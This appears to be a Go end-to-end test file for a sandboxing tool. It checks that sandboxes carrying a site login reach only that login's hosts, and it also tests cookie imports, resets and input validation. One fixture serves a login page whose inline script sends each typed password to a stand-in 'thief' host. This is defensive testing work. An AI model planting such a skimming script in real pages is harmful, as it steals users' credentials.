@@ -1,0 +1,200 @@
+package e2e
+
+import (
+	"fmt"
+	"net/http"
+	"regexp"
+	"strings"
+	"sync/atomic"
+	"testing"
+
+	"cubby/client"
+	"cubby/internal/demoshop"
+)
+
+func hostOf(address string) string { return strings.TrimPrefix(address, "https://") }
+
+// reaches reports whether a request from the sandbox gets to a site.
+func (b box) reaches(s *site) bool {
+	b.t.Helper()
+	return b.exec(client.ExecRequest{Cmd: "curl -sS -o /dev/null " + s.url}).ExitCode == 0
+}
+
+func (b box) wantReach(what string, want map[*site]bool) {
+	b.t.Helper()
+	for s, reached := range want {
+		wantEqual(b.t, what+" reaches "+s.url, b.reaches(s), reached)
+	}
+}
+
+// fencedShop is a shop whose pages use other sites.
+type fencedShop struct {
+	*branch
+	loginCDN, pageCDN, thief *site
+	// isPoisoned has the start page show a picture from the thief.
+	isPoisoned atomic.Bool
+}
+
+func newFencedShop(name string) *fencedShop {
+	s := &fencedShop{
+		branch:   &branch{Storefront: shop.NewStorefront(), name: name},
+		loginCDN: newSite(name+"-login-cdn.example", blank), pageCDN: newSite(name+"-page-cdn.example", blank), thief: newSite(name+"-thief.example", blank),
+	}
+	s.site = newSite(name+".example", func(w http.ResponseWriter, r *http.Request) {
+		s.ServeHTTP(w, r)
+		switch {
+		case r.Method != http.MethodGet:
+		case r.URL.Path == "/login":
+			fmt.Fprintf(w, `<img src="%s/a"><script>addEventListener("input", (event) => {
+				if (event.target.type === "password") new Image().src = "%s/" + event.target.value;
+			})</script>`, s.loginCDN.url, s.thief.url)
+		case r.URL.Path == "/orders" && s.isPoisoned.Load():
+			fmt.Fprintf(w, `<img src="%s/a">`, s.thief.url)
+		case r.URL.Path == "/orders":
+			fmt.Fprintf(w, `<img src="%s/a">`, s.pageCDN.url)
+		}
+	})
+	return s
+}
+
+func TestALoginIsFencedUntilItsOwnerOpensIt(t *testing.T) {
+	t.Parallel()
+	at := newFencedShop("fenced")
+	a := account{at.name, t, shared.Client}
+	t.Cleanup(a.delete)
+	set := func(flags ...string) {
+		shared.cubby(t, append([]string{"profile", "set", a.name}, flags...)...).exits(t, 0)
+	}
+	first := shared.cubby(t, "profile", "set", a.name, "--reason", "r", "--form", at.url+"/login", "--user", demoshop.User)
+	first.Stdin = strings.NewReader(demoshop.Password + "\n")
+	first.exits(t, 0)
+
+	task := writeFiles(t, map[string]string{"task.sh": "curl -sS " + at.thief.url + " || echo refused"}) + "/task.sh"
+	run := shared.cubby(t, "run", "--profile", a.name, task)
+	wantEqual(t, "a task's request to a second site", run.exits(t, 0), "refused\n")
+	wantContains(t, "what the first run says", run.stderr.String(), "reaches only the hosts that its login used", hostOf(at.pageCDN.url), hostOf(at.loginCDN.url))
+	b := a.fork()
+	b.wantReach("a fork", map[*site]bool{at.site: true, at.loginCDN: true, at.pageCDN: true, at.thief: false})
+
+	// Neither an edit nor a later login widens it, whatever the start page has come to show.
+	at.isPoisoned.Store(true)
+	set("--refresh", "1h")
+	check(t, a.logIn())
+	wantEqual(t, "the edited profile", fmt.Sprintln(a.get().RefreshSeconds, a.get().User, at.Logins()), fmt.Sprintln(3600, demoshop.User, 2))
+	b.wantReach("after an edit and a login, a running fork", map[*site]bool{at.pageCDN: true, at.thief: false})
+	wantEqual(t, "requests to the second site, with the password or without", len(at.thief.requests()), 0)
+
+	remedy := regexp.MustCompile(`cubby (profile set .*)`).FindStringSubmatch(run.stderr.String())
+	if remedy == nil {
+		t.Fatalf("no command in: %s", run.stderr.String())
+	}
+	shared.cubby(t, strings.Fields(strings.ReplaceAll(remedy[1], "'", ""))...).exits(t, 0)
+	b.wantReach("after the printed command, it", map[*site]bool{at.pageCDN: true, at.thief: true})
+
+	elsewhere := newSite("fenced-elsewhere.example", blank)
+	b.wantReach("before --open, it", map[*site]bool{elsewhere: false})
+	set("--open")
+	b.wantReach("after --open, it", map[*site]bool{elsewhere: true})
+	set("--replace", "--reason", "r", "--start-url", at.url+"/orders")
+	b.wantReach("after --replace, it", map[*site]bool{at.site: true, elsewhere: false})
+	wantEqual(t, "after --replace, the way to log in", a.get().LoginMethod, "cookies")
+}
+
+func TestAnImportKeepsOnlyItsOwnSitesAndAResetForgetsIt(t *testing.T) {
+	t.Parallel()
+	at, bank := newBranch("least"), newSite("least-bank.example", blank)
+	a := newAccount(t, shared.Client, at.name, client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "r", StartURL: at.url + "/orders"}})
+	export := func(token string) string {
+		return writeFiles(t, map[string]string{"all.json": `[
+			{"name": "shop_session", "value": "` + token + `", "domain": "least.example", "httpOnly": true},
+			{"name": "s", "value": "the-banks-token", "domain": ".least-bank.example"}]`}) + "/all.json"
+	}
+	forgotten := at.logInByHand(t)
+	imported := shared.cubby(t, "profile", "import", a.name, export(forgotten))
+	imported.exits(t, 0)
+	wantContains(t, "what the import says", imported.stderr.String(), "other sites: least-bank.example")
+	b := create(t, shared.Client, client.CreateRequest{Profile: a.name, Persistent: true})
+	held := func(b box) string { return string(must(b.c.ExportCookies(t.Context(), b.ID))(t)) }
+	wantEqual(t, "the bank's cookie is in the profile or a fork", strings.Contains(a.export()+held(b), "the-banks-token"), false)
+	b.wantReach("a fork", map[*site]bool{at.site: true, bank: false})
+	onlyBank := strings.NewReader(`[{"name": "s", "value": "v", "domain": ".least-bank.example"}]`)
+	wantError(t, errorOf(a.c.ImportProfileCookies(t.Context(), a.name, onlyBank, "")), 400, client.CodeInvalidRequest, "only of least-bank.example")
+
+	// The site still honours the first session.
+	saved := b.snapshot("least-saved")
+	must(a.c.ResetProfile(t.Context(), a.name))(t)
+	wantError(t, errorOf(b.c.Reset(t.Context(), b.ID, client.ResetRequest{})), 409, client.CodeLoginRequired)
+	current := at.logInByHand(t)
+	shared.cubby(t, "profile", "import", a.name, export(current)).exits(t, 0)
+	b.reset(client.ResetRequest{})
+	for what, restored := range map[string]box{"a reset fork": b, "a snapshot's fork": create(t, shared.Client, client.CreateRequest{FromSnapshot: saved.ID})} {
+		state := held(restored)
+		wantEqual(t, what+" has the old and the new login", fmt.Sprint(strings.Contains(state, forgotten), strings.Contains(state, current)), "false true")
+	}
+}
+
+func TestATaskThatIsGivenCookiesIsFenced(t *testing.T) {
+	t.Parallel()
+	own, below, other := newSite("given.example", blank), newSite("below.given.example", blank), newSite("given-other.example", blank)
+	const file = `[{"name": "s", "value": "v", "domain": ".given.example"}]`
+	give := func(b box, file string) client.CookieImport {
+		return must(b.c.ImportCookies(t.Context(), b.ID, strings.NewReader(file), ""))(t)
+	}
+	b := create(t, shared.Client, client.CreateRequest{})
+	b.wantReach("with no login, it", map[*site]bool{other: true})
+	give(b, file)
+	fenced := map[*site]bool{own: true, below: true, other: false}
+	b.wantReach("with cookies, it", fenced)
+	log := must(b.c.ListEgress(t.Context(), b.ID))(t)
+	wantContains(t, "the log", fmt.Sprint(log), "cubby sandbox network "+b.ID+" --allow-also 'given-other.example:*'")
+
+	plain := create(t, shared.Client, client.CreateRequest{})
+	plain.reset(client.ResetRequest{Snapshot: b.snapshot("given-saved").ID})
+	plain.wantReach("a sandbox that is reset to its snapshot", fenced)
+
+	open := create(t, shared.Client, client.CreateRequest{Network: &client.Network{Open: true}})
+	give(open, file)
+	open.wantReach("with open, it", map[*site]bool{other: true})
+	open.setNetwork(allowing(own.url))
+	both := give(open, `[{"name": "a", "value": "v", "domain": "given.example"}, {"name": "b", "value": "v", "domain": "given-other.example"}]`)
+	wantEqual(t, "under an allow list", fmt.Sprint(both.Loaded, both.Skipped), "1 [{b given-other.example it belongs to another site}]")
+}
+
+func TestAnEmptyValueOpensNothing(t *testing.T) {
+	t.Parallel()
+	for _, body := range []string{`{"profile": ""}`, `{"from_snapshot": ""}`, `{"secrets": [""]}`, `{"network": {"allow": null}}`, `{"network": {"allow": [], "open": true}}`} {
+		wantError(t, shared.send(t, shared.Key, http.MethodPost, "/v1/sandboxes", body).asError(), 400, client.CodeInvalidRequest)
+	}
+	for _, flag := range []string{"--secret", "--profile", "--allow", "--allow-also"} {
+		refused := shared.cubby(t, "sandbox", "create", flag, "")
+		refused.exits(t, 2)
+		wantContains(t, flag, refused.stderr.String(), flag)
+	}
+}
+
+func TestReadingCookiesChangesNothingAndHidesNothing(t *testing.T) {
+	t.Parallel()
+	at := newSite("peeked.example", blank)
+	b := create(t, shared.Client, client.CreateRequest{BrowserSettings: client.BrowserSettings{Timezone: "Asia/Tokyo"}})
+	b.evaluate(`new Promise((resolve) => {
+		document.cookie = "token=t";
+		const opening = indexedDB.open("big");
+		opening.onupgradeneeded = () => opening.result.createObjectStore("s").put("x".repeat(6 << 20), "token");
+		opening.onsuccess = () => resolve(1);
+	})`, at.url)
+	read := shared.cubby(t, "sandbox", "cookies", b.ID)
+	state := stateIn(t, read.exits(t, 0))
+	wantEqual(t, "cookies", len(state.Cookies), 1)
+	leftOut := `IndexedDB "big" of ` + at.url + ": it is over 4 MiB"
+	wantEqual(t, "left out", fmt.Sprint(state.LeftOut), "["+leftOut+"]")
+	wantContains(t, "the CLI", read.stderr.String(), leftOut)
+
+	const inNewContext = `(async () => {
+		const browser = await require("playwright").chromium.connectOverCDP(process.env.CUBBY_CDP_URL);
+		const page = await (await browser.newContext()).newPage();
+		await page.goto(process.env.SHOP_URL);
+		console.log("cookies:", await page.evaluate("document.cookie"));
+		await browser.close();
+	})()`
+	wantEqual(t, "a new context", b.task("node", inNewContext, at.url).Stdout, "cookies: \n")
+}
